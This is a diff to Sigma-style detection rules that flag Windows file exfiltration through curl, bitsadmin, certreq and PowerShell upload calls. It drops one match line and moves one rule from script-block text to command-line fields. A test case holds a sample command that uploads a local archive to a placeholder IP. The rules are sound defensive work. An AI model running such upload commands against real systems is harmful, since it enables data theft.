@@ -36,7 +36,6 @@ detection:
       CommandLine|contains|cased: [' -T ', ' -F ']
     - Image|endswith: '\curl.exe'
       CommandLine|contains: ['--upload-file', '--data-binary @', ' -d @']
-    - CommandLine|contains: ['.UploadFile(', '.UploadData(', ' -InFile ']
     - Image|endswith: '\bitsadmin.exe'
       CommandLine|contains: '/upload'
     - Image|endswith: '\certreq.exe'
@@ -58,10 +57,10 @@ id: 8ce17914-6d6b-4d0f-957d-71f23c6de14c
 description: The script sends a local file to a web, FTP or mail server.
 author: Lymer
 tags: [attack.exfiltration, attack.t1048]
-logsource: {product: windows, category: ps_script}
+logsource: {product: windows, category: command_text}
 detection:
   selection:
-    ScriptBlockText|contains:
+    CommandLine|contains:
       - '.UploadFile('
       - 'Ftp]::UploadFile'
       - 'Invoke-WebRequest*-InFile '
@@ -73,9 +72,9 @@ falsepositives:
 level: medium
 cases:
   match:
-    - {ScriptBlockText: '$client.UploadFile(''http://203.0.113.9/u'',''C:\Temp\out.7z'')'}
+    - {CommandLine: '$client.UploadFile(''http://203.0.113.9/u'',''C:\Temp\out.7z'')'}
   ignore:
-    - {ScriptBlockText: '$client.DownloadFile($url,$path)'}
+    - {CommandLine: '$client.DownloadFile($url,$path)'}
 ---
 title: Files copied to a remote host over SSH
 id: 232aa9d9-50dc-48c7-8aea-2a20dc90e319
